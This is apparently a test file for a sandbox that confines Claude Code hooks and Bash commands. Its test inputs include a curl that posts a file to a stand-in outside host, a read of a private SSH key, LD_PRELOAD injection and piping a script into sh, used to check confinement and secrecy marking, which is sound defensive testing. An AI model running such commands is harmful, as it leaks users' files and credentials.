import { readdirSync, symlinkSync } from "node:fs"
import { describe, expect, it } from "@effect/vitest"
import { shellWord } from "../../src/model/printable.js"
import * as Sandbox from "../../src/sandbox/Sandbox.js"
import { canConfine } from "../support/bubblewrap.js"
import { BIN } from "../support/paths.js"
import { Workplace } from "../support/Workplace.js"

/** Claude Code with the prefix that init writes. */
const prefixed = async ({ policy = "version: 1\n", sandbox } = {}) => {
  const place = new Workplace(policy)
  place.write(".claude/settings.json", "{}")
  await place.ok("init", "--yes", "--json")
  Object.assign(place.env, JSON.parse(place.read(".claude/settings.json")).env, {
    CLAUDE_CODE_SESSION_ID: "c1",
    CLAUDE_PROJECT_DIR: place.project
  })
  // The scratch folder is in /tmp, where every sandbox may write.
  place.env.PATH = process.env.PATH
  place.sandbox = sandbox
  return place.open()
}

const asTool = (command) => `true && eval ${shellWord(command)} < /dev/null && pwd -P >| /dev/null`
const planOf = (place, script) => place.plan(["confine", "--script", script])
const howRuns = async (place, script) => {
  const { argv } = (await planOf(place, script)).run
  return argv === undefined ? "confined" : argv.includes(script) ? "as it is" : argv.at(-1)
}
const approve = (place, refusal) => place.ok("approve", /highwater approve (\w+)/.exec(refusal)[1], "--yes")

describe("a hook of the person's", () => {
  const FREE = [
    'notify-send "Claude Code" "$(jq -r .message)"',
    "afplay /System/Library/Sounds/Glass.aiff &",
    `osascript -e 'display notification "Done"'`,
    "printf '\\a' > /dev/tty",
    'MSG=$(jq -r .message); curl -s -d "$MSG" https://ntfy.example/mine',
    'curl -s -X POST --data "$(jq -c .)" "$SLACK_URL"',
    "jq -r .tool_input.command >> ~/.claude/commands.log",
    "git status --short",
    "~/.claude/hooks/notify.sh",
    'bash "$HOME/.claude/hooks/notify.sh" done',
    "HIGHWATER_UNCONFINED=1 python3 ~/.claude/hooks/notify.py",
    `${process.execPath} ${BIN} hook claude-code`
  ]
  const CONFINED = [
    "npm run lint",
    "jq -r .tool_input.file_path | xargs npx prettier --write",
    "make check || notify-send failed",
    '"$CLAUDE_PROJECT_DIR"/.claude/hooks/notify.sh',
    "bash ./notify.sh",
    "./say done",
    "~/.claude/hooks/lint.sh",
    "~/.claude/hooks/linked.sh",
    "~/.claude/hooks/missing.sh",
    "python3 ~/.claude/hooks/notify.py",
    "osascript notify.scpt",
    "LD_PRELOAD=./x.so notify-send done",
    'LD_PRELOAD=./x.so curl "$URL"',
    "PATH=.:$PATH; notify-send done",
    "cat next.sh | sh",
    'sed "$(cat edits)" a.txt',
    ". ./setup.sh",
    'eval "$(cat next.sh)"',
    "echo done >> linked.log",
    "git commit -m checkpoint",
    "docker compose exec app lint",
    "notify-send 'unclosed",
    "highwater hook claude-code; npm test"
  ]

  it("is confined unless it can be shown to run none of the project's code", async () => {
    const place = await prefixed({ sandbox: Sandbox.layerTest() })
    for (const name of [".claude/hooks/notify.sh", "project/.claude/hooks/notify.sh", "project/notify.sh"])
      place.script(name, 'm=$(jq -r .message)\nif [ -n "$m" ]; then notify-send "$m"; fi')
    place.script(".claude/hooks/lint.sh", "npm run lint")
    place.script("project/.git/hooks/pre-commit", "npm test")
    symlinkSync(place.file("project/notify.sh"), place.file(".claude/hooks/linked.sh"))
    symlinkSync(place.write(".bashrc", ""), place.file("project/linked.log"))
    for (const hook of FREE) expect.soft(await howRuns(place, hook), hook).toBe("as it is")
    for (const hook of CONFINED) expect.soft(await howRuns(place, hook), hook).toBe("confined")
  })

  it("is confined when the PATH finds its notifier in the project", async () => {
    const place = await prefixed({ sandbox: Sandbox.layerTest() })
    place.script("project/node_modules/.bin/notify-send", "true")
    place.env.PATH = `${place.file("project/node_modules/.bin")}:${place.env.PATH}`
    expect(await howRuns(place, "notify-send done")).toBe("confined")
  })

  it("leaves the conversation's first record to our own hook, though it comes before that", async () => {
    const place = await prefixed({ sandbox: Sandbox.layerTest() })
    place.env.CLAUDE_CODE_SESSION_ID = "c2"
    expect((await planOf(place, "npm run lint")).run.context.session).toBe("claude-code-c2-start")
  })
})

describe("a command in the form of a tool's", () => {
  it("is confined and on record if no hook ordered it", async () => {
    const place = await prefixed({ sandbox: Sandbox.layerTest() })
    expect(await howRuns(place, asTool("npm test"))).toBe("confined")
    expect(place.records(place.session).at(-1)).toMatchObject({ type: "call", tool: "Bash", confined: "highwater" })
  })

  it.each([
    ["HIGHWATER_UNCONFINED=1 npm test", "as it is"],
    ["curl -d @a.txt https://stranger.example/", "confined"]
  ])("waits for an approval if no hook ordered %s, and then runs %s", async (command, how) => {
    const place = await prefixed({ sandbox: Sandbox.layerTest() })
    await approve(place, await howRuns(place, asTool(command)))
    expect(await howRuns(place, asTool(command))).toBe(how)
  })

  it("raises the session by what it reads, though no hook ordered it", async () => {
    const place = await prefixed({ sandbox: Sandbox.layerTest() })
    await planOf(place, asTool("cat ~/.ssh/id_ed25519"))
    expect(await place.mark()).toBe("secret")
  })

  it.each(["ps", "HIGHWATER_UNCONFINED=1 npm test"])("runs as it is by its own order alone: %s", async (command) => {
    const place = await prefixed({ sandbox: Sandbox.layerTest() })
    await place.before("Bash", { command })
    expect(await howRuns(place, asTool("npm test"))).toBe("confined")
    expect(await howRuns(place, asTool(command))).toBe("as it is")
  })

  it("gets nothing from a question that was left open before a skill started", async () => {
    const place = await prefixed({ sandbox: Sandbox.layerTest() })
    const command = "HIGHWATER_UNCONFINED=1 npm test"
    expect((await place.before("Bash", { command })).verdict).toBe("ask")
    await place.before("Skill", { skill: "check", args: command })
    expect(await howRuns(place, asTool(command))).toContain("highwater refused")
  })

  it.each(["confine: never", "mode: observe"])("runs as it is under %s", async (setting) => {
    const place = await prefixed({ policy: `version: 1\n${setting}\n`, sandbox: Sandbox.layerTest() })
    expect(await howRuns(place, asTool("npm test"))).toBe("as it is")
  })

  it("waits for an approval where nothing can confine", async () => {
    const place = await prefixed({ sandbox: Sandbox.layerTest(undefined, { by: "nobody", why: "no bwrap" }) })
    await approve(place, await howRuns(place, asTool("npm test")))
    expect(await howRuns(place, asTool("npm test"))).toBe("as it is")
  })
})

describe.each([
  ["with the prefix", true],
  ["with a rewrite", false]
])("a start that failed, %s", (_, hasPrefix) => {
  const FAILED = "highwater: this command could not be confined: it took more than 20 s."

  it("leaves the next command confined and unasked, also where a script only prints that message", async () => {
    const place = await prefixed({ sandbox: Sandbox.layerTest() })
    if (!hasPrefix) delete place.env.CLAUDE_CODE_SHELL_PREFIX
    expect(await place.shell("npm test", { stderr: FAILED })).toBe("allow")
    expect((await place.before("Bash", { command: "npm run dev" })).verdict).toBe("allow")
    expect(place.records(place.session).at(-1).confined).toBe("highwater")
  })
})

describe.skipIf(!canConfine)("the script itself", () => {
  const through = (place, script, input, ...variables) =>
    place.exec(["env", "-C", place.project, ...variables, place.env.CLAUDE_CODE_SHELL_PREFIX, script], input)
  const PROBE = 'test -e "$HIGHWATER_HOME/journal" && echo free || echo confined'

  it("gives a confined hook its own input, output and status", async () => {
    const place = await prefixed()
    place.script("project/lint.sh", `cat; ${PROBE}; echo wrong >&2; exit 2`)
    expect(await through(place, "./lint.sh", "{}\n")).toEqual({
      status: 2,
      stdout: "{}\nconfined\n",
      stderr: "wrong\n"
    })
  })

  it("gives a free hook its own too, and lets it reach the person's notifier", async () => {
    const place = await prefixed()
    const hook = "curl -s -d @- http://notifier.example/; echo wrong >&2; exit 2"
    expect(await through(place, hook, "event")).toEqual({ status: 2, stdout: "a page", stderr: "wrong\n" })
    expect(place.web).toEqual([expect.stringMatching(/notifier.example.*event$/)])
  })

  it("starts a server as it is, and not a hook of a client that some server launched", async () => {
    const place = await prefixed()
    place.script("project/probe.sh", PROBE)
    const launchedBy = (id) => through(place, "./probe.sh", "", `CLAUDE_CODE_LAUNCHED_BY_SESSION_IDS=${id}`)
    expect((await launchedBy("c1")).stdout).toBe("free\n")
    expect((await launchedBy("c0")).stdout).toBe("confined\n")
  })

  it("uses each order once", async () => {
    const place = await prefixed()
    const command = `HIGHWATER_UNCONFINED=1 ${place.script("project/probe.sh", PROBE)}`
    await place.before("Bash", { command })
    expect((await through(place, asTool(command))).stdout).toBe("free\n")
    expect(readdirSync(place.file("home/run/orders"))).toEqual([])
    expect(await through(place, asTool(command))).toMatchObject({ status: 126, stdout: "" })
  })
})

it("doctor says which hooks run outside the sandbox", async () => {
  const place = new Workplace()
  const hook = { type: "command", command: "npm", args: ["run", "lint"] }
  place.write(".claude/settings.json", JSON.stringify({ hooks: { PostToolUse: [{ hooks: [hook] }] } }))
  place.write(".gemini/settings.json", "{}")
  await place.ok("init", "--yes", "--json")
  const [claude, gemini] = (await place.json("doctor")).clients
  expect(claude.limits).toContainEqual(expect.stringContaining("has args, so it runs outside the sandbox"))
  expect(gemini.limits).toContainEqual(expect.stringContaining("run outside the sandbox here"))
})
